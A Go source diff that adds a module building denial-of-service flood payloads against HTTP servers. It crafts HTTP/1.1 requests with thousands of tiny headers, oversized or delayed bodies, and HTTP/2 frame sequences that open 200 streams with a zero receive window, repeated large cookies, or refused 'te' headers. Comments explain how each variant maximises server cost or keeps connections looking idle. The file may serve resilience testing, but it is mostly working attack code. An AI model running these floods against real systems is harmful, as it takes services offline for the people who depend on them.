@@ -1,0 +1,72 @@
+//go:build linux
+
+package main
+
+import (
+	"bytes"
+	"fmt"
+	"net/url"
+	"slices"
+	"strings"
+
+	"golang.org/x/net/http2"
+	"golang.org/x/net/http2/hpack"
+)
+
+const formType = "application/x-www-form-urlencoded"
+
+// payload is what each connection of a flood sends: first at once, and later when half of the time has passed.
+type payload struct {
+	protocol     string
+	connections  int
+	first, later []byte
+}
+
+func payloadOf(kind string, endpoint *url.URL) payload {
+	head := fmt.Appendf(nil, "POST %s HTTP/1.1\r\nHost: %s\r\nContent-Type: %s\r\n", endpoint.Path, endpoint.Host, formType)
+	large := strings.Repeat("x", 60<<10)
+	// A field that is repeated is a byte on the wire, and cookies are joined into a new string.
+	small := slices.Repeat([]hpack.HeaderField{{Name: "x", Value: "x"}}, 1000)
+	cookies := slices.Repeat([]hpack.HeaderField{{Name: "cookie", Value: large[:3<<10]}}, 20)
+	h1, h2 := payload{protocol: "http/1.1", connections: floodConnections}, payload{protocol: http2.NextProtoTLS, connections: floodConnections}
+	switch kind {
+	case "headers": // Many small ones cost far more than their size.
+		for i := 0; len(head) < len(large); i++ {
+			head = fmt.Appendf(head, "%x:\r\n", i)
+		}
+		h1.first = head
+	case "bodies":
+		h1.first = fmt.Appendf(head, "X-Large: %s\r\nContent-Length: %d\r\n\r\n%[1]s%[1]s", large, 128<<10)
+	case "late-bodies":
+		h1.first, h1.later = fmt.Appendf(head, "Content-Length: %d\r\n\r\n", 128<<10), []byte(large+large)
+	case "streams":
+		h2.first = streams(endpoint, false, small)
+	case "unread-answers": // Few connections, which look idle once their handlers have returned.
+		h2.first, h2.connections = streams(endpoint, true, cookies), 30
+	case "unread-refusals": // net/http answers these itself.
+		h2.first, h2.connections = streams(endpoint, true, append(cookies, hpack.HeaderField{Name: "te", Value: "gzip"})), 30
+	}
+	if h2.first != nil {
+		return h2
+	}
+	return h1
+}
+
+// streams opens 200, and leaves no room for an answer's body.
+func streams(endpoint *url.URL, ended bool, fields []hpack.HeaderField) []byte {
+	var frames, block bytes.Buffer
+	frames.WriteString(http2.ClientPreface)
+	framer, encoder := http2.NewFramer(&frames, nil), hpack.NewEncoder(&block)
+	_ = framer.WriteSettings(http2.Setting{ID: http2.SettingInitialWindowSize})
+	for stream := range uint32(200) {
+		block.Reset()
+		for _, field := range [][2]string{{":method", "POST"}, {":scheme", "https"}, {":authority", endpoint.Host}, {":path", endpoint.Path}, {"content-type", formType}} {
+			_ = encoder.WriteField(hpack.HeaderField{Name: field[0], Value: field[1]})
+		}
+		for _, field := range fields {
+			_ = encoder.WriteField(field)
+		}
+		_ = framer.WriteHeaders(http2.HeadersFrameParam{StreamID: 2*stream + 1, BlockFragment: block.Bytes(), EndHeaders: true, EndStream: ended})
+	}
+	return frames.Bytes()
+}
